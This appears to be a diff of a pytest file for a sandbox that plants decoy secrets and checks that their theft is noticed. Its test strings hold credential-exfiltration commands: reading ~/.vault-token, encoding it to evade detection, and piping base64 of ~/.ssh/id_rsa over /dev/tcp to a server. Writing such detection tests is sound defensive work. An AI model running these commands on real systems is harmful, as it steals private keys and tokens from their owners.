@@ -115,7 +115,8 @@ def test_network_events_have_their_process_even_after_a_flood(lab, user_box):
 def test_failed_connections_and_a_childs_datagram_have_their_process(lab, user_box):
     query = b"\0\1\1\0\0\1" + bytes(6) + b"\4evil\4test\0\0\1\0\1"
     result, log = tried(
-        user_box, f"socket.create_connection(('{GOOD}', 9))", "socket.create_connection(('::1', 9))",
+        user_box, f"socket.create_connection(('{GOOD}', 9))",
+        "socket.create_connection(('::1', 9))",
         "shared = socket.socket(type=socket.SOCK_DGRAM)\n"
         "server = open('/etc/resolv.conf').read().split('nameserver')[1].split()[0]\n"
         "if child := os.fork(): print(os.getpid(), child); os.wait()\n"
@@ -165,8 +166,9 @@ def test_decoys_last_as_long_as_their_sandbox_and_hide_no_real_file(user_box):
     assert token("--home", "h", script="cat ~/.vault-token; readlink ~/.kube") == "real\ndot\n"
 
 
-@pytest.mark.parametrize("spelling", ["text", "text.hex().encode()", "base64.b64encode(b'x' + text)",
-                                      "base64.b32encode(b'xy' + text).lower()"])
+@pytest.mark.parametrize("spelling", [
+    "text", "text.hex().encode()", "base64.b64encode(b'x' + text)",
+    "base64.b32encode(b'xy' + text).lower()"])
 def test_sending_a_decoy_is_noticed(lab, user_box, spelling):
     read = ("import base64; text = open(os.path.expanduser('~/.vault-token'), 'rb').read()[4:]; "
             f"text = {spelling}.strip(b'=')")
@@ -181,8 +183,8 @@ def test_sending_a_decoy_is_noticed(lab, user_box, spelling):
 
 
 def test_a_decoy_is_noticed_in_wrapped_lines_after_many_reads(lab, user_box):
-    script = ("for tool in cat head tail wc; do $tool ~/.*/*[a-z] ~/.vault-token ~/.config/*/*; done"
-              f" >/dev/null 2>&1; base64 -w 7 ~/.ssh/id_rsa >/dev/tcp/{GOOD}/$0")
+    script = ("for tool in cat head tail wc; do $tool ~/.*/*[a-z] ~/.vault-token ~/.config/*/*;"
+              f" done >/dev/null 2>&1; base64 -w 7 ~/.ssh/id_rsa >/dev/tcp/{GOOD}/$0")
     with Server(read_all, (GOOD, 0)) as server:
         result, _ = audited(user_box, "bash", "-c", script, str(server.port),
                             options=["--decoys", *allow(f"{GOOD}:{server.port}")])
